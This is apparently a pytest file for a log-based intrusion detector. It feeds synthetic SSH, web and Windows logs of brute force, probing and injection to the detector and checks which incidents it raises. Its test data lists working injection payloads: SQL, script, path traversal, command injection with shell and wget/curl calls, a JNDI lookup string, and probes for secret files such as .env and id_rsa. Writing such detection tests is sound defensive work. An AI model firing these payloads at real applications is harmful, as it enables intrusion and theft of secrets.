"""Synthetic logs of hosts, and the three real samples, from their lines to incidents."""

import gzip
import json
import random
import subprocess
from urllib.parse import quote

import polars as pl
import pytest

from fedids.core.bounds import BOUNDS
from fedids.detection.incidents.families import OF_SYSTEM_LOGS
from fedids.detection.ingest.requests import INJECTED, judged
from fedids.detection.run import detect
from fedids.detection.store.database import Store
from fedids.intelligence.feeds.matching import Watchlists
from tests.detection.support import HOUR, alerts_in, detecting, flow, until, write_log
from tests.flows.system_log_lines import login, moment, nxlog, request, router_records, syslog

pytestmark = pytest.mark.slow

INSIDE, OUTSIDE, SERVER = "10.0.0.66", "203.0.113.9", "10.0.0.5"
ACCEPTED = "Accepted password"
SECRETS = [
    ".env",
    ".git/config",
    "wp-login.php",
    "phpmyadmin/",
    "backup.sql",
    "admin/",
    "cgi-bin/a",
    "id_rsa",
]


@pytest.fixture
def found(tmp_path):
    def run(lines, **options):
        (tmp_path / "host.log").write_text("".join(lines))
        return detect(None, tmp_path, **options).incidents

    return run


def brief(incidents):
    return [(one.severity, one.title) for one in incidents]


def guesses(src, count, at=0, gap=3, user="root", **rest):
    return [login(at + n * gap, src, user, **rest) for n in range(count)]


def spray(src, count, at=0):
    return [login(at + n, src, f"invalid user u{n}") for n in range(count)]


def probes(src, at=0):
    return [request(at + n, src, f"/{page}", 404) for n, page in enumerate(SECRETS)]


def injections(src, count, at=0, status=200):
    return [request(at + 10 * n, src, f"/item?id={n}%27+UNION+SELECT+1--+", status) for n in range(count)]


def posts(src, count, page, status, at=0):
    return [request(at + n, src, page, status, "POST") for n in range(count)]


ATTACKS = {
    "slow guesses": (lambda src: guesses(src, 12, gap=HOUR), "Password guessing", "low", "low"),
    "guesses": (lambda src: guesses(src, 12), "Password guessing", "medium", "low"),
    "many guesses": (lambda src: guesses(src, 120), "Password guessing", "high", "low"),
    "spray": (lambda src: spray(src, 6), "Password spraying", "medium", "low"),
    "wide spray": (lambda src: spray(src, 30), "Password spraying", "high", "low"),
    "probes": (probes, "Web probing", "medium", "low"),
    "word list": (
        lambda src: [request(n, src, f"/w{n}", 404) for n in range(60)],
        "Web probing",
        "medium",
        "low",
    ),
    "long list": (
        lambda src: [request(n, src, f"/w{n}", 404) for n in range(1100)],
        "Web probing",
        "high",
        "medium",
    ),
    "injections": (lambda src: injections(src, 4), "Injection attempts", "medium", "low"),
    "refused ones": (lambda src: injections(src, 30, status=403), "Injection attempts", "medium", "low"),
    "processed ones": (lambda src: injections(src, 30), "Injection attempts", "high", "medium"),
    "form": (lambda src: posts(src, 60, "/login.php", 302), "Password guessing", "medium", "low"),
    "API": (lambda src: posts(src, 60, "/v1/auth/approle/login", 400), "Password guessing", "medium", "low"),
    "WordPress": (lambda src: posts(src, 12, "/wp-login.php", 200), "Password guessing", "medium", "low"),
}


@pytest.mark.parametrize("attack", ATTACKS)
def test_an_attack_counts_for_more_from_inside(found, attack):
    lines, title, *severities = ATTACKS[attack]
    for src, severity in zip((INSIDE, OUTSIDE), severities, strict=True):
        incidents = found(lines(src))
        assert brief(incidents)[0] == (severity, f"{title} from {src}")
        assert sum(one.count for one in incidents) == len(lines(src))


def mistyped(src, user, at):
    return [*guesses(src, 2, at, user=user), login(at + 9, src, user, ACCEPTED)]


def crawl(agent, missing):
    pages = [(f"/blog/post-{n}", 404 if n % 10 < missing else 200) for n in range(400)]
    return [request(n, INSIDE, page, status, agent=agent) for n, (page, status) in enumerate(pages)]


HARMLESS = {
    "one person mistypes all day": [line for n in range(12) for line in mistyped(INSIDE, "amy", n * 600)],
    "many people behind one address": [
        line for n in range(30) for line in mistyped(OUTSIDE, f"u{n}", n * 20)
    ],
    "some of them give up": [
        *(login(n, INSIDE, f"u{n}", ACCEPTED) for n in range(20)),
        *(login(100 + n, INSIDE, f"typo{n}") for n in range(8)),
    ],
    "each connection is told of three times": [
        syslog(n, message, pid=n + 1)
        for n in range(9)
        for message in (
            f"Invalid user bob from {INSIDE} port 1",
            f"Failed password for invalid user bob from {INSIDE} port 1 ssh2",
            f"Connection closed by invalid user bob {INSIDE} port 1 [preauth]",
        )
    ],
    "a crawler follows dead links": crawl("Mozilla/5.0 (compatible; Googlebot/2.1)", 10),
    "an unknown crawler meets some": crawl("Fetcher/1.0", 3),
    "a page lacks its pictures": [request(n, INSIDE, f"/admin/a{n}.png", 404) for n in range(80)],
    "a client asks for records by number": [request(n, INSIDE, f"/api/users/{n}", 404) for n in range(80)],
    "a service logs in each minute": [request(60 * n, INSIDE, "/api/login", 200, "POST") for n in range(200)],
    "workloads log in to an API at once": posts(INSIDE, 100, "/v1/auth/kubernetes/login", 200),
    "people search": [
        request(n, INSIDE, f"/search?q={words}+{n}&fields=name|id")
        for n in range(5)
        for words in (
            "select+a+union+rep",
            "o%27brien+and+sons",
            "cats%3B+dogs",
            "..%2Fdocs",
            "script+writing",
        )
    ],
}


@pytest.mark.parametrize("case", HARMLESS)
def test_ordinary_failures_are_nothing(found, case):
    assert brief(found(HARMLESS[case])) == []


@pytest.mark.parametrize(
    ("url", "kind"),
    [
        ("/?id=1%27%20OR%20%271%27=%271", "SQL"),
        ("/?id=1/**/uNiOn/**/sElEcT/**/2", "SQL"),
        ("/?id=1%20AND%20SLEEP(5)", "SQL"),
        ("/?q=%253Cscript%253Ealert(1)", "script"),
        ("/?q=%3Cimg+src=x+onerror=alert(1)%3E", "script"),
        ("/cgi-bin/.%2e/.%2e/.%2e/app", "path"),
        ("/ping?host=x;wget+http://a.example/b", "command"),
        ("/?x=%24%7Bjndi:ldap://a.example/b%7D", "template"),
    ],
)
def test_each_kind_of_injection_is_named(found, url, kind):
    (incident,) = found(request(n, INSIDE, f"{url}&n={n}") for n in range(3))
    assert f"3 different attempts at {kind} injection" in incident.summary


def injections_in(urls):
    """The URLs that count as injections, as they are and as a browser encodes them."""
    sent = pl.Series([*urls, *(quote(url, "/?&=") for url in urls)])
    rows = pl.DataFrame({"url": sent}).with_columns(
        status=200, **dict.fromkeys(("agent", "referrer", "method", "user"), pl.lit(None, pl.String))
    )
    return [url for url, traits in zip(urls * 2, judged(rows)["traits"], strict=True) if traits & INJECTED]


def test_queries_and_redirects_are_no_injections():
    urls = [
        """/query?db=t&q=SELECT mean("v") FROM "cpu" WHERE ("host" = 'a' OR "host" = 'b') AND time > 1""",
        "/query?q=SELECT v FROM a WHERE h = 'R&D' or h = 'b';SELECT v FROM b WHERE h = 'c'",
        "/db?sql=select a from t where b = 'x' union all select a from u where b = 'y' order by 1",
        '/api/v1/query?query=up{job="a"} == 1 or up{job="b"} == 0 and on(x) vector(1) or 1 == 1',
        '/loki/api/v1/query?query={job="audit"} |= "/etc/passwd" | json | cmd = "x" || id > 1',
        "/app/discover?_a=(query:(language:kuery,query:'a:1 and b=2 or process:\"/bin/bash\"'),color:'#')",
        "/odata/People?$filter=(Name eq 'a' or Age eq 1) and startswith(City,'OR')&$select=id",
        "/graphql?query={\n  system(id: 1) {\n    id\n    ping \n    cat {\n      id\n    }\n  }\n}",
        "/solr/a/select?q=name:a && id :1 || cat :b&fl=id,name&sort=id asc",
        """/rest/api/2/search?jql=project in (A) AND "Team" = "Core" OR status = 'Open' AND sprint = 12""",
        "/arcgis/query?where=(1=1) AND (1=1)&f=json",
        "/api/items?fields=name;id&page=2",
        "/api/v1/pods/a/exec?command=/bin/sh&tty=true",
        "/login?next=../../home&returnUrl=https://a.example/b?c=1%26d='e'",
        "/click?link=javascript:void(0)",
        "/search?q=operating system(s); cat food; time.sleep(1); trade union select committee",
    ]
    assert injections_in(urls) == []


def test_the_usual_payloads_are_injections():
    payloads = [
        *("1 or 1=1", "1) AND 4821=4821 AND (1=1", "-1 UNION ALL SELECT NULL", "1 and 1=2 union select 1"),
        *("a' or 'a'='a", 'a" or ""="', "a')) AND (('x'='x", "'or'1'='1", "YQ==' or name='b", "admin'-- "),
        *("a' and false union select 1", "1' order by 3", "1'; select 1", """{"id":"1' or '1'='1"}"""),
        *("1 AND (SELECT 1 FROM (SELECT(SLEEP(5)))a)", "1'||pg_sleep(5)", "javascript:alert(1)"),
        *("../../app.conf", "file:///etc/passwd", "a&next=../../etc/passwd", "127.0.0.1;id", "`id`"),
        *("a|cat /flag", "a;uname -a", "a&&ping -c 9 b", "a\ncurl b.example", "a;echo XYZ", "a;/bin/sh"),
        "system('ls')",
    ]
    urls = [f"/item?lang=en&id={one}" for one in payloads] + ["/item/1 or 1=1", "/item/a' or 1=1"]
    assert injections_in(urls) == urls * 2


@pytest.mark.parametrize("told", ["AAA", "PAPAPA", "PPPA", "IPAPAPAC", "IAAAC"])
def test_each_wrong_answer_to_a_prompt_counts_once(found, told):
    messages = {
        "I": f"Invalid user bob from {INSIDE} port 9",
        "P": f"error: PAM: Authentication failure for illegal user bob from {INSIDE}",
        "A": f"Failed keyboard-interactive/pam for invalid user bob from {INSIDE} port 9 ssh2",
        "C": f"Connection closed by invalid user bob {INSIDE} port 9 [preauth]",
    }
    (incident,) = found(syslog(n, messages[one], pid=n + 1) for n in range(4) for one in told)
    assert "12 failed SSH logins to 1 account" in incident.summary


def test_a_server_that_takes_only_keys_still_shows_guessing(found):
    closed = [
        syslog(n, f"Disconnected from authenticating user root {INSIDE} port 9 [preauth]", pid=n + 1)
        for n in range(12)
    ]
    assert "12 failed SSH logins to 1 account" in found(closed)[0].summary


def test_a_success_stands_out_only_if_it_can_be_a_guess(found):
    def success(user="root", result=ACCEPTED, at=100):
        return [login(at, OUTSIDE, user, result)]

    high, low = ("high", f"Login after failures from {OUTSIDE}"), ("low", f"Password guessing from {OUTSIDE}")
    assert brief(found(guesses(OUTSIDE, 12) + success() + success(at=200))) == [high, low]
    assert brief(found(spray(OUTSIDE, 8) + success("amy")))[0] == high
    assert brief(found(guesses(OUTSIDE, 12) + success(result="Accepted publickey"))) == [low]
    assert brief(found(success(at=0) + guesses(OUTSIDE, 12, 1) + success())) == [low]
    (inside,) = found([*guesses(INSIDE, 12), login(100, INSIDE, "root", ACCEPTED)])
    assert inside.severity == "critical"
    assert inside.reasons[0].startswith("Logged in to 'root' at gate after 12 failed SSH logins")


def test_an_export_with_the_newest_event_first_gives_the_same_incidents(found):
    lines = [*guesses(OUTSIDE, 12), login(100, OUTSIDE, "root", ACCEPTED)]
    assert found(lines[::-1]) == found(lines) != []


def test_a_reverse_name_makes_no_client_one_of_the_sites_own(found):
    lines = (syslog(n, "error: PAM: Authentication failure for root from pc7.example.net") for n in range(12))
    assert brief(found(lines)) == [("low", "Password guessing from pc7.example.net")]


def test_a_web_client_cannot_choose_a_request_that_passes_for_a_success(found):
    failures = [request(n, OUTSIDE, "/private", 401, user="amy") for n in range(12)]
    failures += posts(OUTSIDE, 12, "/wp-login.php", 200, 20)
    forged = [
        request(50, OUTSIDE, "/", user="amy"),
        request(51, OUTSIDE, "/private", 204, "OPTIONS", user="amy"),
    ]
    forged += posts(OUTSIDE, 1, "/wp-login.php?action=logout", 302, 52)
    assert [one.severity for one in found(failures + forged)] == ["low"]
    assert found([*failures, *forged, request(60, OUTSIDE, "/private", user="amy")])[0].severity == "high"
    assert found(failures + posts(OUTSIDE, 1, "/wp-login.php", 302, 60))[0].severity == "medium"


def weeks_of_noise(days):
    dice, logins, requests = random.Random(0), [], []
    for n in range(days * 24):
        src, at = f"198.51.{dice.randrange(200)}.{dice.randrange(1, 250)}", n * HOUR + dice.randrange(1800)
        logins += dice.choice([guesses, spray])(src, dice.choice([1, 3, 15, 150]), at)
        requests += dice.choice([probes(src, at), injections(src, 4, at, 404)])
    return logins, requests


def test_weeks_of_the_internets_attempts_are_a_handful_of_low_incidents(tmp_path):
    logins, requests = weeks_of_noise(20)
    logins += [*guesses(OUTSIDE, 40, 20 * 24 * HOUR), login(20 * 24 * HOUR + 200, OUTSIDE, "root", ACCEPTED)]
    (logs := tmp_path / "logs").mkdir()
    (logs / "auth.log").write_text("".join(logins))
    (logs / "access.log").write_text("".join(requests))
    (tmp_path / "feed").write_text("198.51.0.0/16\n")
    first, *others = detect(None, logs, watchlist=Watchlists([tmp_path / "feed"])).incidents
    assert (first.severity, first.host) == ("high", OUTSIDE)
    assert sorted((one.family, one.severity) for one in others) == [
        *[("brute-force", "low")] * 3,
        *[("web-attack", "low")] * 3,
    ]


def ssh_flows(src, count, gap):
    return [
        flow(n * gap - 1, src, SERVER, 22, size=2000, duration=2).replace("\t40000\t", f"\t{41000 + n}\t")
        for n in range(count)
    ]


@pytest.mark.parametrize("src", [INSIDE, OUTSIDE])
def test_the_log_joins_the_incident_of_the_flows_which_give_its_server_an_address(found, tmp_path, src):
    write_log(tmp_path / "conn.log", ssh_flows(src, 150, 10))
    # These lines have no year, and their file is years younger than the flows.
    lines = (login(n * 10, src, port=41000 + n).partition(" ")[2] for n in range(150))
    incident = found(f"{moment(n * 10):%b %d %H:%M:%S} {line}" for n, line in enumerate(lines))[0]
    assert (incident.host, incident.severity) == (src, "high")
    assert {item.detector: item.peer for item in incident.evidence} == {
        "guessing": SERVER,
        "failed-logins": SERVER,
    }


@pytest.mark.parametrize("port", [22, 443])
def test_a_routers_records_give_a_server_its_address(found, tmp_path, port):
    connections = [(10 * n, INSIDE, 41000 + n, SERVER, port) for n in range(12)]
    (tmp_path / "router.csv").write_text(router_records(connections))
    logins = [login(10 * n, INSIDE, port=41000 + n) for n in range(12)]
    # An access log has no client's port, so the server is known only after a few requests.
    requests = [*(request(10 * n, INSIDE) for n in range(4)), *injections(INSIDE, 8, 40)]
    (incident,) = found(logins if port == 22 else requests)
    assert f"at {SERVER}" in incident.summary


def ntlm(client, at=10):
    data = {"Status": "0xc000006a", "Workstation": client}
    return [nxlog(at + n, 4776, TargetUserName=f"u{n}", **data) for n in range(6)]


def test_a_workstation_is_known_by_its_address_if_any_log_gives_it(found, tmp_path):
    def hosts(lines):
        return [(one.host, one.severity) for one in found(lines)]

    logon = {"LogonType": 3, "IpAddress": INSIDE}
    assert hosts(ntlm("PC7")) == [("pc7", "medium")]
    assert hosts([nxlog(0, 4624, TargetUserName="PC7$", **logon), *ntlm("PC7")]) == [(INSIDE, "medium")]
    # A client on the Internet that gives itself a name stays outside.
    claim = nxlog(0, 4625, TargetUserName="u0", WorkstationName="PC7", LogonType=3, IpAddress=OUTSIDE)
    assert hosts([claim, *ntlm("PC7")]) == hosts(ntlm("")) == [(None, "low")]
    lease = {
        "ts": moment(0).timestamp(),
        "mac": "02:00:00:00:00:07",
        "host_name": "PC7",
        "assigned_addr": INSIDE,
    }
    (tmp_path / "dhcp.log").write_text(json.dumps({**lease, "msg_types": ["ACK"], "uids": ["C1"]}) + "\n")
    assert hosts(ntlm("PC7")) == [(INSIDE, "medium")]


def test_a_declared_proxy_is_not_blamed_for_its_clients(found, tmp_path_factory):
    settings = tmp_path_factory.mktemp("settings") / "detection.toml"
    settings.write_text(f'[roles]\nproxy = ["{INSIDE}"]\n')
    assert [one.severity for one in found(probes(INSIDE), settings=settings)] == ["low"]


def every_behaviour():
    logins = [*guesses(OUTSIDE, 30), login(100, OUTSIDE, "root", ACCEPTED), *spray(INSIDE, 25, 200)]
    return logins, [*probes(INSIDE), *injections(OUTSIDE, 25, 20), *posts(INSIDE, 60, "/signin", 200, 300)]


def stored(state):
    with Store(state) as store:
        return {one.id: (one.severity, one.count, one.reasons) for one in store.incidents(limit=-1)}


def test_rotation_restarts_and_small_batches_change_nothing(tmp_path, monkeypatch):
    logs = dict(zip(("auth.log", "access.log"), every_behaviour(), strict=True))
    (folder := tmp_path / "logs").mkdir()
    for name, lines in logs.items():
        (folder / name).write_text("".join(lines))
    whole = detect(None, folder, state=tmp_path / "whole").incidents
    assert {item.detector for one in whole for item in one.evidence} == set(OF_SYSTEM_LOGS)
    monkeypatch.setattr(BOUNDS, "block_bytes", 1000)
    for end in (7, 20, None, None):
        for name, lines in logs.items():
            (folder / f"{name}.1.gz").write_bytes(gzip.compress("".join(lines[:7]).encode()))
            (folder / name).write_text("".join(lines[7:end]))
        detect(None, folder, state=tmp_path / "parts")
    assert stored(tmp_path / "parts") == stored(tmp_path / "whole")


def test_a_followed_log_alerts_as_it_grows_and_rotates(tmp_path):
    log, alerts = tmp_path / "auth.log", tmp_path / "alerts"
    log.write_text(syslog(0, "pam_unix(cron:session): session opened", "CRON"))
    with detecting(log, "--to", alerts, "--state", tmp_path / "state", stderr=subprocess.DEVNULL):
        with log.open("a") as file:
            file.writelines(guesses(OUTSIDE, 12))
        until(lambda: alerts_in(alerts), 180)
        log.rename(tmp_path / "auth.log.1")
        log.write_text(login(100, OUTSIDE, "root", ACCEPTED))
        until(lambda: alerts_in(alerts)[1:])
    assert [alert["fedids"]["severity"] for alert in alerts_in(alerts)] == ["low", "high"]


@pytest.mark.parametrize("format", ["ecs", "ocsf", "cef", "eve", "text"])
def test_every_format_takes_a_host_that_has_only_a_name(found, format, tmp_path_factory):
    alerts = tmp_path_factory.mktemp("alerts") / "alerts"
    found(ntlm("PC7"), to=alerts, format=format)
    assert "pc7" in alerts.read_text()
    assert '"ip":"pc7"' not in alerts.read_text().replace(" ", "")


def test_a_sensors_folder_is_followed_with_its_system_logs_which_never_count_as_silent(tmp_path):
    (logs := tmp_path / "logs").mkdir()
    write_log(logs / "conn.log", [flow(0)])
    (logs / "auth.log").write_text("".join(spray(INSIDE, 6)))
    (quiet := tmp_path / "access.log").write_text(request(0, INSIDE))
    alerts = tmp_path / "alerts"
    with detecting(logs, quiet, "--to", alerts, "--silence", 1, stderr=subprocess.DEVNULL):
        until(lambda: alerts_in(alerts)[1:], 180)
    told = {alert["fedids"]["family"]: alert["event"]["reason"] for alert in alerts_in(alerts)}
    assert told["brute-force"].startswith("Password spraying")
    assert ("conn.log" in told["health"], "access.log" in told["health"]) == (True, False)


def test_standard_input(fedids):
    done = fedids("detect", "-", "--format", "text", input="".join([*spray(INSIDE, 6), "junk\n"]))
    assert f"Password spraying from {INSIDE}: 6 attempts" in done.stdout
    assert done.stderr.startswith("1 incident in 6 logins or web requests.\nRejected 1 record")


def test_the_real_samples(shared):
    ssh, web, windows = (
        detect(None, shared / "hostlogs" / name) for name in ("openssh", "apache", "windows")
    )
    assert [one.counts.rejected for one in (ssh, web, windows)] == [0, 0, 0]
    assert brief(ssh.incidents) == [("low", "Password guessing from many hosts")]
    assert brief(web.incidents) == []
    assert brief(windows.incidents) == [("medium", "Password spraying from workstation5")]
